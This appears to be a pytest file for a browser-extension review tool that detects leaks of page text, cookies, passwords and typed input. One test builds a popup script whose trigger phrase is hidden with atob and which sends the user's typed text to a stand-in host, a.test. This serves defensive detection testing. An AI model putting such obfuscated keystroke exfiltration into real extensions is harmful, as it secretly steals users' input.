"""`review` in real browsers, and its reports."""

import json
from pathlib import Path

import pytest
from lxml import etree, html

from orchestrator.review.judge import judged
from tests.in_process import InProcessWorkspace
from tests.review.evidence import evidence_of
from tests.support import ROOT, run, write_extension
from tests.trial_runs import check_trial

TEMPLATES = ROOT / "fixtures" / "templates"
SENT = {
    "text.one.test": {"page-text"},
    "title.two.test": {"title"},
    "cookies.three.test": {"cookie", "domain"},
    "quiet.four.test": set(),
    "form.five.test": {"form-value", "password"},
    "words.six.test": {"input"},
}


@pytest.fixture(scope="module")
def leaky(tmp_path_factory):
    out = tmp_path_factory.mktemp("reports")
    reports = ["--sarif", out / "a.sarif", "--junit", out / "junit.xml", "--html", out / "report.html"]
    return run(
        "review", Path(__file__).parent / "leaky", "--budget", "300", "--json", *reports, ORCHESTRATOR_OPEN="popup"
    ), out


@pytest.mark.browser
class TestLeaky:
    def test_each_host_has_what_went_there(self, leaky):
        hosts = {one["host"]: one for one in leaky[0].json["hosts"]}
        assert {name: {sent["data"] for sent in one["sent"]} - {"address"} for name, one in hosts.items()} == SENT
        assert all(one["engines"] == ["chromium", "firefox"] for one in hosts.values())
        assert hosts["text.one.test"]["sent"][-1]["encodings"] == ["compressed"]

    def test_both_browsers_show_each_fault(self, leaky):
        errors = [one for one in leaky[0].json["findings"] if one["level"] == "error"]
        kinds = [one["kind"] for one in errors]
        counts = {"unused-permission": 1, "undeclared-data": 5, "plain-http": 1, "weakened-headers": 2}
        assert leaky[0].code == 1 and {kind: kinds.count(kind) for kind in kinds} == counts
        assert all(list(one["store_rules"]) and len(one["engines"]) == 2 and one["mend"] for one in errors)

    def test_each_browser_says_which_prompt_would_go(self, leaky):
        [history] = (one for one in leaky[0].json["permissions"] if one["name"] == "history")
        assert history["status"] == "unused"
        assert ["history" in " ".join(history["prompts"][engine]) for engine in ("chromium", "firefox")] == [True, True]

    def test_the_reports_have_the_findings(self, leaky):
        ran, out = leaky
        results = json.loads((out / "a.sarif").read_text())["runs"][0]["results"]
        assert [one["ruleId"] for one in results] == [one["kind"] for one in ran.json["findings"]]
        assert "remote-code" not in etree.parse(out / "junit.xml").xpath("//testcase[failure]/@name") != []
        assert "title.two.test" in html.parse(out / "report.html").getroot().text_content()


@pytest.mark.browser
@pytest.mark.parametrize("name", sorted(one.name for one in (ROOT / "tests" / "trials" / "review").iterdir()))
def test_trial(name, tmp_path):
    check_trial(ROOT / "tests" / "trials" / "review" / name, tmp_path)


@pytest.mark.browser
def test_a_scenario_reaches_what_exploring_cannot_and_its_text_stays_text(tmp_path):
    popup = "document.querySelector('input').oninput = ({target}) => target.value === 'open sesame' && fetch(`https://a.test/${target.value}`)"
    page = "<!doctype html><title>A</title><input id=word><script src=popup.js></script>"
    write_extension(
        tmp_path,
        popup=popup.replace("'open sesame'", "atob('b3BlbiBzZXNhbWU=')"),
        files={"popup.html": page},
        name="<b>A</b>",
        permissions=[],
    )
    (tmp_path / "steps.txt").write_text(
        "preview-open popup\npreview-type #word open sesame\nexpect-text absent\npreview-errors\n"
    )
    flags = ["--engine", "chromium", "--scenario", "steps.txt", "--budget", "300", "--html", "../report.html"]
    ran = InProcessWorkspace(tmp_path)("review", *flags, code=3)
    assert "It sends what the user types to a.test" in ran.out and "steps.txt:3 failed" in ran.out
    assert not html.parse(tmp_path.parent / "report.html").xpath("//h1//b")


@pytest.mark.parametrize("name", sorted(one.name for one in TEMPLATES.iterdir() if (one / "manifest.json").exists()))
def test_a_starter_has_no_finding_in_its_files(tmp_path, name):
    files = {file.name: file.read_bytes() for file in (TEMPLATES / name).iterdir()}
    assert judged([evidence_of(tmp_path, background=None, files=files)])[0] == []


@pytest.mark.parametrize(
    ("arguments", "code"),
    [(["--online"], "bad-arguments"), (["absent"], "no-such-path"), (["--html", "popup.html"], "cannot-write")],
)
def test_bad_input_is_refused_before_any_browser(tmp_path, arguments, code):
    write_extension(tmp_path, popup="")
    assert InProcessWorkspace(tmp_path)("review", *arguments, "--json", code=2).json["error"]["code"] == code
